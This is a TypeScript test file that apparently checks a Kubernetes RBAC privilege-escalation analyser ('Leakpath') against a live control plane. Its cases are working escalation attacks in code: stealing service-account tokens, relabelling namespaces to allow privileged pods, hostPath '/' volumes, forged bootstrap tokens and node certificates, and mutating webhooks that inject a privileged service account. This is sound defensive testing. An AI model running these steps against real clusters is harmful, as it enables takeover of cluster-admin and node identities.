// Each step is tried on a real control plane, with all of its rules and with each taken out in turn. The server and
// Leakpath must both let the attacker through, or both stop them.

import { readFileSync } from 'node:fs'
import { createServer } from 'node:https'
import { join } from 'node:path'
import { afterAll, beforeAll, describe, expect, test } from 'vitest'
import { eventually, pathOf, startControlPlane } from './live-server'
import {
  account,
  ask,
  binding,
  clusterOf,
  differences,
  guarded,
  object,
  open,
  RBAC,
  role,
  rule,
  token,
  yamlOf,
} from './support'

const PROGRAMS = process.env.LEAKPATH_KUBERNETES
const ADMISSION = 'admissionregistration.k8s.io'
const CSR = 'certificatesigningrequests.certificates.k8s.io'
const CONTAINER = { name: 'c', image: 'honest' }
const PRIVILEGED = { ...CONTAINER, securityContext: { privileged: true } }

let server: Awaited<ReturnType<typeof startControlPlane>>
const create = (client, made) => client('POST', pathOf(made), made)
const send = (client, method, made, body, part = '') =>
  client(method, `${pathOf(made)}/${made.metadata.name}${part}`, body)
const podOf = (key, spec = {}) => object('v1', 'Pod', key, { spec: { containers: [CONTAINER], ...spec } })
const decoded = (text) => text && Buffer.from(text, 'base64').toString()
const encoded = (text) => Buffer.from(text).toString('base64')
const tokenFor = async (client, key) => (await send(client, 'POST', account(key), { spec: {} }, '/token'))?.status.token

/** Whom the server takes these credentials for. */
async function identityOf(credentials) {
  const review = object('authentication.k8s.io/v1', 'SelfSubjectReview', '')
  return (await create(server.as(credentials), review))?.status.userInfo
}

const isBoss = async (ns, bearer) =>
  Boolean(bearer) && (await identityOf({ token: bearer }))?.username === `system:serviceaccount:${ns}:boss`

const readingToken = (verb, read) => ({
  name: `reading a token by ${verb}`,
  step: 'readToken',
  here: [`${verb} secrets`],
  objects: (ns) => [token(`${ns}/t`, 'boss')],
  async attack(me, ns) {
    const secrets = `/api/v1/namespaces/${ns}/secrets`
    await eventually('the token', async () => (await server.admin('GET', `${secrets}/t`)).data)
    const answer = await read(me, secrets)
    return isBoss(ns, decoded((answer?.items?.[0] ?? answer)?.data.token))
  },
})

const relabelling = (verb, part) => ({
  name: `taking the label off by ${verb} on namespaces${part}`,
  step: 'relaxPodSecurity',
  here: ['create pods', `${verb} namespaces${part}`],
  reach: 'cluster-admin',
  async attack(me, ns) {
    const namespace = await send(server.admin, 'GET', guarded(ns))
    const metadata = { name: ns, labels: { 'pod-security.kubernetes.io/enforce': 'privileged' } }
    const isSent = await send(me, verb === 'patch' ? 'PATCH' : 'PUT', guarded(ns), { ...namespace, metadata }, part)
    const run = (spec) => create(me, podOf(`${ns}/p${spec ? '' : '0'}`, spec))
    const privileged = () => run({ containers: [PRIVILEGED] })
    return isSent && (await run()) ? eventually('a privileged pod', privileged) : privileged()
  },
})

/** Whether an administrator's next pod comes out as the boss's. */
const nextPodIsBoss = async (ns) =>
  (await server.admin('POST', `/api/v1/namespaces/${ns}/pods?dryRun=All`, podOf(`${ns}/p`))).spec.serviceAccountName ===
  'boss'
const onlyIn = (ns) => ({ matchLabels: { 'kubernetes.io/metadata.name': ns } })
const POD_CREATION = { apiGroups: [''], apiVersions: ['v1'], operations: ['CREATE'], resources: ['pods'] }

const CASES = [
  readingToken('get', (me, secrets) => me('GET', `${secrets}/t`)),
  readingToken('list', (me, secrets) => me('GET', secrets)),
  readingToken('patch', (me, secrets) => me('PATCH', `${secrets}/t`, {})),
  // A dry run, since a token ends with its Secret.
  readingToken('deletecollection', (me, secrets) => me('DELETE', `${secrets}?dryRun=All`)),
  relabelling('patch', ''),
  relabelling('patch', '/status'),
  relabelling('update', '/finalize'),
  {
    name: 'a ReplicaSet of a Deployment',
    step: 'editWorkload',
    here: ['patch replicasets.apps'],
    objects: (ns) => [
      object('apps/v1', 'Deployment', `${ns}/web`, {
        spec: {
          selector: { matchLabels: { app: 'web' } },
          template: { metadata: { labels: { app: 'web' } }, spec: { containers: [CONTAINER] } },
        },
      }),
    ],
    async attack(me, ns) {
      const listed = async (path) => (await server.admin('GET', path)).items
      const sets = `/apis/apps/v1/namespaces/${ns}/replicasets`
      const { metadata } = await eventually('the ReplicaSet', async () => (await listed(sets))[0])
      // Without its owner and label, the Deployment does not scale it down.
      const change = {
        metadata: { ownerReferences: null, labels: { app: 'mine' } },
        spec: { replicas: 2, template: { spec: { serviceAccountName: 'boss' } } },
      }
      if (!(await me('PATCH', `${sets}/${metadata.name}`, change))) return false
      return eventually('its pod', async () =>
        (await listed(`/api/v1/namespaces/${ns}/pods`)).some(({ spec }) => spec.serviceAccountName === 'boss'),
      )
    },
  },
  {
    name: 'an ephemeral container',
    step: 'debug',
    here: ['patch pods/ephemeralcontainers'],
    objects: (ns) => [podOf(`${ns}/p`, { serviceAccountName: 'boss' })],
    async attack(me, ns) {
      const { spec } = await send(server.admin, 'GET', podOf(`${ns}/p`))
      const ephemeralContainers = [{ name: 'e', image: 'mine', volumeMounts: spec.containers[0].volumeMounts }]
      const changed = await send(
        me,
        'PATCH',
        podOf(`${ns}/p`),
        { spec: { ephemeralContainers } },
        '/ephemeralcontainers',
      )
      return changed?.spec.ephemeralContainers[0].volumeMounts[0].mountPath.endsWith('/serviceaccount')
    },
  },
  {
    name: 'a host volume behind a claim',
    step: 'claimHostVolume',
    here: ['create pods'],
    everywhere: ['create persistentvolumes'],
    reach: 'cluster-admin',
    async attack(me, ns) {
      const [size, shared] = [{ storage: '1Gi' }, { accessModes: ['ReadWriteOnce'], storageClassName: ns }]
      const volume = object('v1', 'PersistentVolume', ns, {
        spec: { ...shared, capacity: size, hostPath: { path: '/' } },
      })
      const volumes = [
        { name: 'v', ephemeral: { volumeClaimTemplate: { spec: { ...shared, resources: { requests: size } } } } },
      ]
      if (!(await create(me, volume)) || !(await create(me, podOf(`${ns}/p`, { volumes })))) return false
      return eventually(
        'the claim',
        async () => (await send(server.admin, 'GET', volume)).spec.claimRef?.namespace === ns,
      )
    },
  },
  {
    name: 'a bootstrap token',
    step: 'bootstrapToken',
    inSystem: ['create secrets'],
    reach: 'group:system:bootstrappers',
    objects: (ns) => [binding(`${ns}-joiners`, 'view', ['group:system:bootstrappers'])],
    async attack(me, ns) {
      const [id, secret] = [ns.padEnd(6, 'x'), 's'.repeat(16)]
      const stringData = { 'token-id': id, 'token-secret': secret, 'usage-bootstrap-authentication': 'true' }
      const made = object('v1', 'Secret', `kube-system/bootstrap-token-${id}`, {
        type: 'bootstrap.kubernetes.io/token',
        stringData,
      })
      if (!(await create(me, made))) return false
      return (await eventually('the token', () => identityOf({ token: `${id}.${secret}` }))).groups.includes(
        'system:bootstrappers',
      )
    },
  },
  {
    name: 'a node’s certificate',
    step: 'nodeCertificate',
    everywhere: [`create ${CSR}`, `get ${CSR}`, `create ${CSR}/nodeclient`],
    reach: 'group:system:nodes',
    async attack(me, ns, hasAll) {
      server.openssl('req -new -key key -out request -subj /O=system:nodes/CN=system:node:n')
      const spec = {
        request: encoded(readFileSync(join(server.folder, 'request'))),
        signerName: 'kubernetes.io/kube-apiserver-client-kubelet',
        usages: ['digital signature', 'client auth'],
      }
      const asked = object('certificates.k8s.io/v1', 'CertificateSigningRequest', ns, { spec })
      const signed = async () => decoded((await send(me, 'GET', asked))?.status.certificate)
      if (!(await create(me, asked))) return false
      // That the approver does nothing can only be waited for.
      const cert = await (hasAll
        ? eventually('the certificate', signed)
        : new Promise((done) => setTimeout(done, 2000)).then(signed))
      return cert && (await identityOf({ cert, key: server.key })).groups.includes('system:nodes')
    },
  },
  {
    name: 'a webhook',
    step: 'webhook',
    everywhere: [`create mutatingwebhookconfigurations.${ADMISSION}`],
    async attack(me, ns) {
      const patch = encoded(JSON.stringify([{ op: 'add', path: '/spec/serviceAccountName', value: 'boss' }]))
      const hook = createServer({ cert: server.cert, key: server.key }, async (request, response) => {
        const { apiVersion, kind, request: asked } = JSON.parse(Buffer.concat(await request.toArray()))
        response.setHeader('content-type', 'application/json')
        response.end(
          JSON.stringify({
            apiVersion,
            kind,
            response: { uid: asked.uid, allowed: true, patchType: 'JSONPatch', patch },
          }),
        )
      })
      await new Promise((done) => hook.listen(0, '127.0.0.1', done))
      const webhooks = [
        {
          ...{
            name: 'hook.example.org',
            rules: [POD_CREATION],
            namespaceSelector: onlyIn(ns),
            sideEffects: 'None',
            admissionReviewVersions: ['v1'],
          },
          clientConfig: { url: `https://127.0.0.1:${hook.address().port}`, caBundle: encoded(server.cert) },
        },
      ]
      try {
        const made = await create(me, object(`${ADMISSION}/v1`, 'MutatingWebhookConfiguration', ns, { webhooks }))
        return made && (await eventually('the webhook', () => nextPodIsBoss(ns)))
      } finally {
        hook.close().closeAllConnections()
      }
    },
  },
  {
    name: 'an admission policy',
    step: 'admissionPolicy',
    everywhere: [
      `create mutatingadmissionpolicies.${ADMISSION}`,
      `create mutatingadmissionpolicybindings.${ADMISSION}`,
    ],
    kubeVersion: '1.36',
    async attack(me, ns) {
      const made = (kind, spec) => create(me, object(`${ADMISSION}/v1beta1`, kind, ns, { spec }))
      const expression = '[JSONPatch{op: "add", path: "/spec/serviceAccountName", value: "boss"}]'
      const policy = await made('MutatingAdmissionPolicy', {
        matchConstraints: { resourceRules: [POD_CREATION], namespaceSelector: onlyIn(ns) },
        mutations: [{ patchType: 'JSONPatch', jsonPatch: { expression } }],
        reinvocationPolicy: 'Never',
      })
      const isBound = await made('MutatingAdmissionPolicyBinding', { policyName: ns })
      return policy && isBound ? eventually('the policy', () => nextPodIsBoss(ns)) : nextPodIsBoss(ns)
    },
  },
]

let runs = 0

/** Sets the case up in a namespace of its own, without the rule `dropped`, and asks both. */
async function compare(
  { here = [], everywhere = [], inSystem = [], objects = () => [], attack, reach, kubeVersion = '1.34' },
  dropped,
) {
  const ns = `n${runs++}`
  const me = `${ns}/me`
  const grants = [
    [`${ns}/mine`, here],
    [ns, everywhere],
    [`kube-system/${ns}`, inSystem],
  ].map(([key, rules]) => [key, rules.filter((each) => each !== dropped)])
  const all = [
    ...[guarded(ns), account(me), account(`${ns}/boss`), ...objects(ns)],
    ...grants.flatMap(([key, rules]) => [role(key, rules), binding(key, key, [me])]),
  ]
  for (const each of all) await eventually(`${each.kind} ${each.metadata.name}`, () => create(server.admin, each))
  await eventually('the default account', () => send(server.admin, 'GET', account(`${ns}/default`)))
  const client = server.as({ token: await tokenFor(server.admin, me) })
  // The authoriser learns of new rules a moment later.
  for (const [key, rules] of grants) {
    for (const { verbs, apiGroups, resources } of rules.map(rule)) {
      const [resource, subresource] = resources[0].split('/')
      const resourceAttributes = {
        verb: verbs[0],
        group: apiGroups[0],
        resource,
        subresource,
        namespace: key.split('/')[0],
      }
      const review = object('authorization.k8s.io/v1', 'SelfSubjectAccessReview', '', { spec: { resourceAttributes } })
      await eventually('the rule', async () => (await create(client, review))?.status.allowed)
    }
  }
  const { witness } = ask(open(...all), { from: me, reach: reach ?? `${ns}/boss`, kubeVersion })
  return { onServer: Boolean(await attack(client, ns, !dropped)), steps: witness?.map(({ command }) => command) }
}

describe.skipIf(!PROGRAMS)('on the control plane in LEAKPATH_KUBERNETES', { timeout: 300_000 }, () => {
  beforeAll(async () => {
    server = await startControlPlane(PROGRAMS)
  }, 300_000)
  afterAll(() => server?.stop())

  test('the table of defaults has the permissions and subjects of the server’s own', async () => {
    const kinds = ['clusterroles', 'clusterrolebindings', 'roles', 'rolebindings']
    const lists = await Promise.all(kinds.map((kind) => server.admin('GET', `/apis/${RBAC}/v1/${kind}`)))
    const version = { kubeVersion: (await server.admin('GET', '/version')).gitVersion }
    const ours = clusterOf(yamlOf([guarded('a')]), version)
    expect(differences(clusterOf(yamlOf(lists), version), ours)).toEqual({ missing: [], extra: [] })
  })

  test.for(CASES)('$name', async (tried) => {
    expect(await compare(tried)).toEqual({ onServer: true, steps: expect.arrayContaining([tried.step]) })
    for (const dropped of [tried.here, tried.everywhere, tried.inSystem].flatMap((rules) => rules ?? []))
      expect({ dropped, ...(await compare(tried, dropped)) }).toEqual({ dropped, onServer: false, steps: undefined })
  })
})
